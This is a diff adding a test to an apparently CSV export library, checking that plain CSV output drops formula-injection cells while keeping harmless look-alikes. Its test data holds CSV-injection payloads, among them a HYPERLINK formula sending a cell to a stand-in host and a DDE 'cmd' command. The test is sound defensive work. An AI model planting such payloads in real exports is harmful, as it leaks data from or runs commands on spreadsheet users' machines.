@@ -73,6 +73,15 @@ def test_csv_for_spreadsheets_runs_no_formula():
     assert written("a.CSV", rows, to, for_spreadsheets=True) == b'\xef\xbb\xbfa\n\'=1+1\n""\n'
 
 
+def test_plain_csv_leaves_out_a_formula_that_reaches_out_and_changes_no_other_text():
+    harmful = ['=HYPERLINK("http://a.example?"&A1)', " +webservice(A2)", "-2+3+cmd|' /C calc'!A0", '@IMAGE ("x")']
+    harmless = ["+49 (30) 1234", "- see image(s)", "@ada | great!", "=1+1", 'see HYPERLINK("x")']
+    file = written("a.csv", [{"a": text} for text in harmful + harmless], target({"a": Storage.TEXT}))
+    assert [cell for (cell,) in csv.reader(io.StringIO(file.decode()))] == ["a", *harmless]
+    with pytest.raises(HeadraceError, match="forSpreadsheets"):
+        written("a.tsv", [], target({harmful[0]: Storage.TEXT}))
+
+
 def test_json_lines_keep_types_and_digits():
     plain, extreme, empty = (json.loads(line, parse_float=Decimal) for line in written("a.jsonl").splitlines())
     spelt = {"date": "2031-03-04", "timestamp": "2031-03-04T05:06:07Z", "time": "05:06:07", "json": {"a": [1]}}
